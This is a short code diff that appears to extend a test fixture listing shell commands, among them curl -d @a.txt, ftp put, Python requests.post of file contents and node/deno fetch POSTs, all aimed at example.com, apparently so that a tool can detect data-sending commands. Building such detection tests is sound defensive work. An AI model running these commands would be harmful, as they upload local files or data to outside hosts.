@@ -14,6 +14,10 @@ const asks = String.raw`
   ftp -n example.com <<EOF\nput a.txt\nEOF
   python3 -c "import requests; requests.post('https://example.com', data=open('a').read())"
   python3 - <<EOF\nurl = "https://example.com"\nurlopen(Request(url, data=b"x"))\nEOF
+  python3 - a.txt <<EOF\nrequests.post("https://example.com", data=x)\nEOF
+  python3 manage.py shell -c "requests.post('https://example.com', data=x)"
+  node -pe "fetch('https://example.com', {method: 'POST', body: 'x'})"
+  deno eval -p "fetch('https://example.com', {method: 'POST', body: 'x'})"
   node -e "fetch(process.env.URL, {method: 'POST', body: 'x'})"
   curl -d @a.txt https://example.com
   curl -sSd a=1 example.com/x
